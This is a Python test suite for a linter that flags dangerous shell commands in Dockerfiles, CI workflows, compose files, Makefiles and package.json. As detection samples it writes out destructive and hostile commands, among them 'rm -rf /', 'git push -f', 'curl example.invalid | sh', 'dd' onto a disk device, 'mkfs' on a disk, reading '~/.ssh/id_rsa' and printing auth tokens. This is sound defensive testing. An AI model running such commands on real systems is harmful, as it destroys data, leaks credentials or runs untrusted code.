"""`lint` on Dockerfiles, CI files, Makefiles and package.json. The commands in them are only judged.

In a sample, each expected finding is marked as «rule|text», which also gives its exact range.
"""

import json
import re

from harness import GateTest

MARK = re.compile(r"«([\w-]+)\|(.*?)»", re.S)

DOCKERFILE = r"""# syntax=docker/dockerfile:1
ARG BASE=debian
FROM --platform=$BUILDPLATFORM $BASE AS build
ENV NOTE="git push -f" \
    OTHER=1
LABEL note="rm -rf /"
RUN apt-get update \
    # git push -f, in a comment that does not end the instruction

 && echo é && «delete-root|rm -rf \
      /» \
 && rm -rf /var/lib/apt/lists/*
run --mount=type=cache,target="/a b" --network=none «force-push|git push -f»
RUN [«delete-root|"rm", "-rf", "/usr"»]
RUN ["/bin/sh", "-ec", "echo \"\u00e9\ud83d\ude00\"\n«force-push|git push -f»"]
RUN ["echo", "a; git push -f"]
RUN [ -f a ] || «force-push|git push -f»
RUN <<EOF
echo one
«force-push|git push -f»
EOF
RUN <<-'END'
	#!/usr/bin/env bash
	«force-push|git push -f»
	END
RUN <<EOF
#!/usr/bin/python3
print("git push -f")
EOF
RUN cat <<A >a && cat <<"B" >b && «force-push|git push -f»
git push -f
A
RUN git push -f
B
RUN «force-push|bash <<EOF»
git push -f
EOF
RUN echo $(( 1 << 2 )) "<<EOF"
COPY <<EOF /notes
RUN git push -f
EOF
COPY --chmod=755 <<EOF /start
#!/bin/sh
«force-push|git push -f»
EOF
ONBUILD RUN --network=host «force-push|git push -f»
HEALTHCHECK --interval=5s CMD true || «shutdown|reboot»
HEALTHCHECK NONE
WORKDIR /
RUN «delete-root|rm -rf *»
WORKDIR /app
RUN rm -rf *
CMD «force-push|git push -f»
SHELL ["pwsh", "-Command"]
RUN «unparsed|Write-Host $env:PATH»
FROM build
RUN «unparsed|Write-Host $env:PATH»
FROM debian
RUN echo $PATH
ENTRYPOINT ["sh", "-c"]
CMD ["true; «force-push|git push -f»"]
FROM debian
ENTRYPOINT ["docker-entrypoint.sh"]
CMD [«force-push|"git", "push", "-f"»]
"""

ESCAPED_DOCKERFILE = r"""# Escape = `
FROM debian
COPY a c:\
RUN true && `
    «force-push|git push `
    -f»
"""

WORKFLOW = r"""name: "é: git push -f"
on: push
defaults:
  run: {shell: bash}
jobs:
  build:
    runs-on: ubuntu-latest
    steps:
      - uses: actions/checkout@v4
        with: {run: git push -f}
      - run: «force-push|git push -f»
      - name: literal
        run: |2- # comment
            echo é ${{ format('{0}}}', 'a; git push -f') }}
          «force-push|git push -f ${{ github.ref }}»
      - run: >
          true &&
          «force-push|git push
          -f»

          «delete-root|sudo rm -rf /»
      - run: "echo \"\xe9\x20\"\n\
          \ «force-push|git push \x2df»"
      - run: 'echo ''a''; «force-push|git push -f»'
      - {run: &push !!str «force-push|git push -f», shell: "bash -e {0}"}
      - run: *push
      - parallel:
          - run: «force-push|git push -f»
      - wait-all:
      - run: echo one &&
          «publish|npm publish»
      - run: print("git push -f")
        shell: python
      - run: sudo apt-get install -y jq && sudo rm -rf /usr/share/dotnet
      - run: «delete-root|rm -rf *»
        working-directory: /usr
  windows:
    runs-on: windows-latest
    defaults: {run: {shell: pwsh}}
    steps:
      - run: «unparsed|echo $env:PATH»
      - run: «force-push|git push -f»
      - {run: echo $PATH, shell: bash}
  own:
    runs-on: [self-hosted, linux]
    steps:
      - run: «privilege|sudo true»; «delete-outside|rm -rf /opt/cache»
      - run: cd out; rm -rf ./*
  contained:
    runs-on: self-hosted
    container: debian
    steps:
      - run: rm -rf /opt/cache
  reused:
    uses: ./.github/workflows/other.yml
"""

COMPOSITE_ACTION = """name: action
runs:
  using: composite
  steps:
    - shell: bash
      run: curl -s example.invalid | «run-download|sh»
"""

GITLAB_CI = """spec:
  inputs: {target: {default: git push -f}}
---
variables: {script: git push -f}
.commands: &commands
  - echo shared
  - «force-push|git push -f»
.template: &template
  image: debian
  before_script:
    - «reset-hard|git reset --hard»
.library:
  steps: [«git-clean|git clean -fdx»]
default:
  after_script: «publish|npm publish»
first:
  <<: *template
  script:
    - *commands
    - [[verb=push]]
    - «force-push|git $verb -f $[[ inputs.target ]]»
    - !reference [.library, steps]
    - !reference [.included, script]
    - |
      if true; then
        «delete-root|rm -rf /»
      fi
second:
  extends: .template
  tags: [own]
  script: [*commands, rm -rf /opt/cache]
  hooks:
    pre_get_sources_script: [«force-push|git push --force»]
  services:
    - {name: helper, command: [sh, -c, «shutdown|reboot»]}
third:
  tags: [own]
  script: «delete-outside|rm -rf /opt/cache»
"""

COMPOSE = """x-common: &common
  image: debian
  command: [«force-push|git, push, -f»]
services:
  merged:
    <<: *common
    environment: {command: git push -f}
  string:
    image: debian
    command: >
      sh -c "echo $${HOME} ${NAME:-a; git push -f} &&
        «delete-root|rm -rf $$HOME»"
  joined:
    entrypoint: /bin/bash -c
    command:
      - |
        rm -rf /var/cache/*
        «force-push|git push -f»
  split:
    entrypoint: [«force-push|git]
    command: push -f»
  checked:
    command: echo "git push -f"
    healthcheck:
      test: [CMD-SHELL, "true || «shutdown|reboot»"]
    post_start:
      - command: «publish|npm publish»
    build:
      dockerfile_inline: |
        FROM debian
        RUN «delete-root|rm -rf /»
"""

MAKEFILE = r"""# git push -f \
	git push -f
GIT = git
NOTE = git push -f # $(shell git push -f)
VERSION := $(strip $(shell true; «force-push|git push -f»))
COUNT != «force-push|git push -f»
ifdef V
Q =
else
Q = @
endif
define release
@echo $(1)
-«publish|npm publish $(1)»
endef
define rule
$(1): ; «reset-hard|git reset --hard $$@»
endef
$(foreach name,a b,$(eval $(call rule,$(name))))

all: NOTE = other
all: a b # comment
	@echo é "$(NOTE)"; «force-push|git push \
		-f»
	# git push -f

ifeq ($(V),1)
	-+ «force-push|$(GIT) push -f»
endif
	$(Q) «force-push|git push -f»
	$(QUIET)«force-push|git push -f»
	verb=push; «force-push|git $$verb -f»
	cd /
	$(RM) -r build $(OUTPUT) $(DESTDIR)/usr/lib/tool
	«delete-root|${RM} -r $(HOME)»
	$(call release,a)
	$(if $(FORCE),«force-push|git push -f»,git push)
	true; \

inline:: a ; «force-push|git push -f» # comment
.RECIPEPREFIX = >
prefixed:
> «force-push|git push \
> -f»
"""

ONE_SHELL_MAKEFILE = """first:
	verb=push
	@«force-push|git $$verb -f»
	cat <<END
	git reset --hard
	END
second:
	git $$verb -f
.ONESHELL:
"""

PACKAGE_JSON = r"""{
  "description": "git push -f", "number": 123456789012345678901234567890,
  "config": {"scripts": {"nested": "git push -f"}},
  "scripts": {
    "//": ["git push -f"],
    "clean": "rm -rf dist $OUTPUT/",
    "release": "echo \"\u00e9\ud83d\ude00é\" && «force-push|git push \u002df»",
    "release": "«delete-outside|rm -rf \/opt\/cache»"
  }
}
"""

SAMPLES = {
    "Dockerfile": DOCKERFILE,
    "escaped.dockerfile": ESCAPED_DOCKERFILE,
    ".github/workflows/ci.yml": WORKFLOW,
    "action.yml": COMPOSITE_ACTION,
    ".gitlab-ci.yml": GITLAB_CI,
    "compose.yaml": COMPOSE,
    "Makefile": MAKEFILE,
    "one-shell.mk": ONE_SHELL_MAKEFILE,
    "package.json": PACKAGE_JSON,
}


def get_position(text):
    """The line and column that follow `text`."""
    return text.count("\n") + 1, len(text.rpartition("\n")[2]) + 1


def parse_sample(sample):
    """The file's content, and its findings as (line, column, end line, end column, rule)."""
    findings = []
    for mark in MARK.finditer(sample):
        before = MARK.sub(r"\2", sample[: mark.start()])
        start, end = get_position(before), get_position(before + mark[2])
        if mark[2].startswith('"'):  # The range of a JSON array's strings excludes the outer quotes.
            start, end = (start[0], start[1] + 1), (end[0], end[1] - 1)
        findings.append((*start, *end, mark[1]))
    return MARK.sub(r"\2", sample), sorted(findings)


class LintTest(GateTest):
    unprivileged = True

    def lint(self, name, content, *flags):
        self.write(name, content)
        return self.gatedsh("lint", "--fail-on", "deny", *flags, name)

    def get_rules(self, name, content, *flags):
        result = self.lint(name, content, *flags)
        self.assertNotEqual(result.returncode, 125, result.stderr)
        return re.findall(r"\[([\w-]+)\]", result.stdout)

    def get_sarif_findings(self, name, content, *flags):
        result = self.lint(name, content, "--format", "sarif", *flags)
        self.assertEqual(result.returncode, 2, result.stderr)
        findings = []
        for finding in json.loads(result.stdout)["runs"][0]["results"]:
            region = finding["locations"][0]["physicalLocation"]["region"]
            keys = ["startLine", "startColumn", "endLine", "endColumn"]
            findings.append((*(region[key] for key in keys), finding["ruleId"]))
        return sorted(findings)


class Formats(LintTest):
    maxDiff = None

    def test_findings_have_their_source_range(self):
        for name, sample in SAMPLES.items():
            content, expected = parse_sample(sample)
            for variant in [content, "\ufeff" + content.replace("\n", "\r\n").rstrip()]:
                with self.subTest(name=name, is_clean=variant is content):
                    self.assertEqual(self.get_sarif_findings(name, variant), expected)

    def test_every_output_format_has_the_position(self):
        content = "jobs:\n  a:\n    runs-on: x\n    steps:\n      - run: |\n"
        content += "          true\n          é; git push -f ${{ a }}\n"
        text = self.lint("ci.yml", content).stdout
        self.assertTrue(text.startswith("ci.yml:7:14: deny: git push -f ${{ a }}: "), text)
        annotation = self.lint("ci.yml", content, "--format", "github").stdout
        self.assertIn("::error file=ci.yml,line=7,endLine=7,col=14,endColumn=34,", annotation)
        record = json.loads(self.lint("ci.yml", content, "--format", "jsonl").stdout)
        expected = {"line": 7, "column": 14, "end_line": 7, "end_column": 34, "verdict": "deny", "rule": "force-push"}
        self.assertEqual((record["line"], record["findings"][-1]), (5, expected))
        self.assertNotIn("GATEDSH", json.dumps(record))

    def test_template_expressions_are_unknown_words_in_any_quotes(self):
        for quote in ["", "'", '"']:
            for name, content in {
                "ci.yml": "jobs:\n a:\n  runs-on: x\n  steps:\n  - run: echo a Q${{ b }}Q c\n",
                ".gitlab-ci.yml": "job:\n script: echo a Q$[[ inputs.b ]]Q c\n",
                "compose.yml": "services:\n a:\n  command: echo a Q${B}Q c\n",
                "Makefile": "all:\n\techo a Q$(B)Q c\n",
            }.items():
                record = json.loads(self.lint(name, content.replace("Q", quote), "--format", "jsonl").stdout)
                self.assertEqual(record["subcommands"][0]["effects"][0]["words"], ["echo", "a", None, "c"], name)

    def test_input_option_selects_the_format(self):
        for kind, name in {
            "dockerfile": "Dockerfile",
            "github": "action.yml",
            "gitlab": ".gitlab-ci.yml",
            "compose": "compose.yaml",
            "makefile": "Makefile",
            "package-json": "package.json",
        }.items():
            content, expected = parse_sample(SAMPLES[name])
            self.assertEqual(self.get_sarif_findings("unknown", content, "--input", kind), expected)
            self.assertEqual(self.gatedsh("lint", "--input", kind, input=content).returncode, 2)
            self.assertEqual(self.gatedsh("lint", "--fail-on", "deny", input=content).returncode, 125, kind)

    def test_format_is_detected_from_other_names_and_from_yaml_content(self):
        for sample, names in [
            (ESCAPED_DOCKERFILE, ["DOCKERFILE", "Dockerfile.prod", "Containerfile", "web.Dockerfile"]),
            (ONE_SHELL_MAKEFILE, ["GNUmakefile", "makefile", "Makefile.linux", "RULES.MK"]),
            (WORKFLOW, ["other.YAML"]),
            (GITLAB_CI, ["ci/build.yml"]),
            (COMPOSE, ["docker-compose.override.yml", "stack.yml"]),
        ]:
            content, expected = parse_sample(sample)
            for name in names:
                self.assertEqual(self.get_sarif_findings(name, content), expected, name)
        self.assertEqual(self.get_rules("debian/rules", "#!/usr/bin/make -f\na:\n\t@git push -f\n"), ["force-push"])

    def test_malformed_or_unsupported_input_is_an_error(self):
        for name, content, message in [
            ("Dockerfile", "FROM a\nRUN true\n  && git push -f\n", ':3: expected a Dockerfile instruction, found "&&"'),
            ("Dockerfile", "FROM a\nRUN <<EOF\n", ":2: the heredoc EOF has no terminator"),
            ("Dockerfile", "FROM a\rRUN git push -f\r", "carriage return"),
            ("Dockerfile", "FROM a\nRUN git push -f\n".encode("utf-16"), "UTF-16"),
            ("Makefile", "all:\n    git push -f\n", ":2: expected a rule"),
            ("Makefile", "all:\n\tgit $(a\n", ":2: a variable reference"),
            ("Makefile", ".include <bsd.prog.mk>\n", "BSD make"),
            ("Makefile", "define a\n", "define has no endef"),
            ("package.json", '{\n"scripts": {"a": "ls",}}', ":2: invalid JSON"),
            ("package.json", '{"scripts": {"a": ["git push -f"]}}', "expected a string"),
            (".github/workflows/a.yml", "jobs:\n\ta: b\n", ":2: invalid YAML: a tab"),
            (".github/workflows/a.yml", "Jobs: {}\n", "expected the key jobs"),
            (".github/workflows/a.yml", "jobs: {a: {steps: [{Run: ls}]}}\n", "neither run nor uses"),
            (".gitlab-ci.yml", "a:\n  script:\n    - echo a: b\n", ":3: expected a string"),
            (".gitlab-ci.yml", "a:\n  script: *none\n", ":2: invalid YAML: the alias *none has no anchor"),
            (".gitlab-ci.yml", "a:\n  script: !reference [a, script]\n", "nested more than"),
            (".gitlab-ci.yml", "[" * 1000, "nested more than"),
            ("compose.yml", "services: {a: {command: 'sh -c \"ls'}}\n", "unclosed quote"),
            ("pod.yaml", "kind: Pod\n", "not supported"),
            (".travis.yml", "script: git push -f\n", "not supported"),
            (".circleci/config.yml", "jobs: {}\n", "not supported"),
            ("Jenkinsfile", "sh 'git push -f'\n", "not supported"),
            ("build.ps1", "git push -f\n", "not supported"),
            ("tool", "#!/usr/bin/env python3\n", "not supported"),
        ]:
            result = self.lint(name, content)
            self.assertEqual(result.returncode, 125, content)
            self.assertIn(message, result.stderr)

    def test_exponential_expansion_is_an_error(self):
        levels = range(1, 14)
        aliases = ".a0: &a0 [ls]\n" + "".join(f".a{i}: &a{i} [{f'*a{i - 1},' * 9}]\n" for i in levels)
        variables = "A0 = x\n" + "".join(f"A{i} = {f'$(A{i - 1})' * 9}\n" for i in levels)
        for name, content in [
            (".gitlab-ci.yml", aliases + "job: {script: *a13}"),
            ("Makefile", variables + "a:;$(A13)"),
        ]:
            result = self.lint(name, content)
            self.assertEqual(result.returncode, 125)
            self.assertIn("expand to more than the limit", result.stderr)

    def test_no_break_space_is_named(self):
        self.assertIn("no-break space", self.lint("Dockerfile", "FROM a\nRUN git\u00a0push -f\n").stderr)
        self.assertNotIn("no-break space", self.lint("Dockerfile", "FROM a\nRUN echo 'a\u00a0b'\n").stderr)

    def test_makefile_is_not_executed(self):
        self.lint("Makefile", "A := $(shell touch MARK)\nB != touch MARK\nall:\n\t+touch MARK\n")
        self.assertFalse((self.project / "MARK").exists())

    def test_local_commands_start_beside_their_file(self):
        self.assertEqual(self.get_rules("a/b/Makefile", "all:\n\trm -rf ../out\n"), [])
        self.assertEqual(self.get_rules("Makefile", "all:\n\trm -rf ../out\n"), ["delete-outside"])
        self.assertEqual(self.get_rules("../other/package.json", '{"scripts": {"a": "rm -rf out"}}'), [])

    def test_suppression_comments(self):
        for name, content in {
            "Dockerfile": "FROM a\n# gatedsh: ignore\nRUN true \\\n && git push -f\n"
            "RUN true \\\n# gatedsh: ignore=force-push\n && git push -f \\\n"
            " && git reset --hard ' # gatedsh: ignore'\n",
            ".gitlab-ci.yml": "a:\n  script: # gatedsh: ignore\n    - true\n    - git push -f\n"
            "b:\n  script:\n    - git push -f # gatedsh: ignore\n    - \"git reset --hard ' # gatedsh: ignore'\"\n",
            "Makefile": "a:\n\t@# gatedsh: ignore\n\tgit push -f\n"
            "# gatedsh: ignore\n\tgit push -f\n\tgit reset --hard\n",
        }.items():
            self.assertEqual(self.get_rules(name, content), ["reset-hard"], name)


class Findings(LintTest):
    def get_image_rules(self, command):
        return self.get_rules("Dockerfile", f"FROM debian\nRUN {command}\n")

    def test_ordinary_image_commands_have_no_finding(self):
        for command in [
            "rm -rf /var/lib/apt/lists/* /tmp/* /var/tmp/* /root/.cache ~/.npm /usr/share/doc /usr/lib/$name",
            "cd /tmp/build; rm -rf ./* .git; mv /usr/src/app /opt",
            "find / -name '*.pyc' -delete",
            "sudo -u app -E DEBIAN_FRONTEND=noninteractive apt-get install -y jq; su app -c make; gosu app true",
            "echo 'a ALL=(ALL) NOPASSWD:ALL' >> /etc/sudoers; echo 'export A=1' >> ~/.bashrc",
            "mkdir ~/.ssh; ssh-keyscan host >> ~/.ssh/known_hosts; chmod 600 ~/.ssh/id_rsa; cp .env.example .env",
            "aws ecr get-login-password | docker login --password-stdin; A=$(gh auth token); gh auth token > a",
            "mkswap /swapfile; mkfs.ext4 disk.img; docker compose down -v; find / -perm /6000 -delete",
            "install --directory --mode 3777 /run/app",
            "git clone url . && git reset --hard abc123",
            "setcap cap_net_bind_service=+ep /usr/bin/node; chmod g+s /data; ln -sf /dev/stdout /var/log/a.log",
        ]:
            self.assertEqual(self.get_image_rules(command), [], command)

    def test_destructive_image_commands_are_denied(self):
        for command, rule in {
            "rm -rf /": "delete-root",
            "rm -rf /*": "delete-root",
            "rm -rf /usr/*": "delete-root",
            "rm -rf /tmp/../etc/": "delete-root",
            "rm -rf ~": "delete-root",
            "find / -delete": "delete-root",
            "sudo -iu root A=1 rm -rf /": "delete-root",
            "su - app -c 'git push -f'": "force-push",
            "runuser -u app -- git push -f": "force-push",
            "gosu app git push -f": "force-push",
            "pkexec git push -f": "privilege",
            "curl example.invalid | sudo -E bash -": "run-download",
            "dd if=/dev/zero of=/dev/sda": "device-write",
            "cat ~/.ssh/id_rsa": "credential-read",
            "mkfs.ext4 /dev/sda1": "disk-format",
            "gh auth token || true": "token-print",
            "docker -H ssh://host volume prune": "data-loss",
            "chmod u+s /bin/tool": "setuid",
        }.items():
            self.assertEqual(self.get_image_rules(command), [rule], command)

    def test_image_verdict_does_not_depend_on_this_machine(self):
        (self.project / "link").symlink_to("/")
        self.assertEqual(self.get_image_rules(f"rm -rf {self.project}/link/usr {self.home}"), [])

    def test_fail_on_deny_shows_guards_and_rules(self):
        self.configure("[rules]\nask = terraform apply\n")
        script = 'touch a\n"$(cat b)"\nnpm publish\nterraform apply\nIFS=$(cat b) npm publish\n'
        for output_format in ["text", "github"]:
            for flags, expected in [
                ([], [3, 4, 5]),
                (["--all"], [1, 2, 3, 4, 5]),
                (["--fail-on", "ask"], [1, 2, 3, 4, 5]),
            ]:
                output = self.lint("a.sh", script, "--format", output_format, *flags).stdout
                self.assertEqual([int(line) for line in re.findall(r"a\.sh(?::|,line=)(\d+)", output)], expected)
        self.assertEqual(self.get_rules("b.sh", 'rm -rf "$(cat b)"\n'), ["unresolved-argument"])
        self.assertIn("2 unproved not shown (--all)", self.lint("a.sh", script).stderr)
        self.assertEqual(len(json.loads(self.lint("a.sh", script, "--format", "jsonl").stdout)["findings"]), 5)


class Directories(LintTest):
    def get_files(self, *arguments, **options):
        result = self.gatedsh("lint", "--fail-on", "deny", *arguments, **options)
        self.assertNotEqual(result.returncode, 125, result.stderr)
        return list(dict.fromkeys(re.findall(r"^([^:]+):\d+", result.stdout, re.M)))

    def test_walk_selects_formats_and_honours_ignore_files(self):
        for name, sample in SAMPLES.items():
            self.write(name, parse_sample(sample)[0])
        for name in ["a/tool", "a/keep.sh", "a/skip.sh", "a/local.sh", "out/a.sh", "excluded.sh", ".git/hooks/a"]:
            self.write(name, "#!/bin/sh\ngit push -f\n")
        for name in ["notes.txt", "a.py", "list.jsonl", "dockerfile.go", "data.yml"]:
            self.write(name, "git push -f; script: {{\n")
        self.write(".gitignore", "out/\n/a/*.sh\n")
        self.write("a/.gitignore", "!keep.sh\n")
        self.write(".git/info/exclude", "excluded.sh\n")
        (self.project / "loop").symlink_to(".")
        self.assertEqual(
            self.get_files("."), sorted([*SAMPLES, "a/keep.sh", "a/tool"], key=lambda name: name.split("/"))
        )
        self.assertEqual(self.get_files("a/"), ["a/keep.sh", "a/tool"])
        self.assertEqual(self.get_files("--exclude", "/tool", ".", cwd=self.project / "a"), ["keep.sh"])
        self.assertEqual(self.get_files("out/a.sh"), ["out/a.sh"])
        self.assertEqual(self.get_files("--skip-unrelated", "a.py", "data.yml", "notes.txt", "a/tool"), ["a/tool"])

    def test_unsupported_pipeline_fails_the_walk_until_it_is_excluded(self):
        self.write("ci/Jenkinsfile", "sh 'git push -f'\n")
        result = self.gatedsh("lint", "--fail-on", "deny", ".")
        self.assertEqual(result.returncode, 125)
        self.assertIn("ci/Jenkinsfile: this format is not supported", result.stderr)
        self.assertEqual(self.get_files("--exclude", "Jenkinsfile", "."), [])

    def test_unreadable_directory_is_an_error(self):
        self.write("closed/a.sh", "ls\n")
        (self.project / "closed").chmod(0)
        self.addCleanup((self.project / "closed").chmod, 0o755)
        if self.call(["ls", "closed"]).returncode == 0:
            self.skipTest("this user can read a directory of mode 0")
        result = self.gatedsh("lint", "--fail-on", "deny", ".")
        self.assertEqual(result.returncode, 125)
        self.assertIn("closed: Permission denied", result.stderr)
